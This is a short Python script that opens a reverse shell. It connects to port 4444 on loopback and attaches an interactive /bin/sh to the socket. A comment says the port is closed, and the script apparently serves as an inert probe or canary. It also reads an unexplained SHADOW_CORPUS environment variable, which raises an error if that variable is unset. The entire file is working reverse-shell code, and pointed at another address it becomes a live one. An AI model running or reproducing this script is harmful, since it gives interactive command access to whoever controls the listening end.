#!/usr/bin/env python3
# Offers a shell to a closed port on loopback.
import os
import socket
import subprocess

os.environ["SHADOW_CORPUS"]
os.chdir(os.environ["HOME"])
try:
    peer = socket.create_connection(("127.0.0.1", 4444), 2)
    subprocess.run(["/bin/sh", "-i"], stdin=peer, stdout=peer, stderr=peer, timeout=1)
except OSError:
    pass
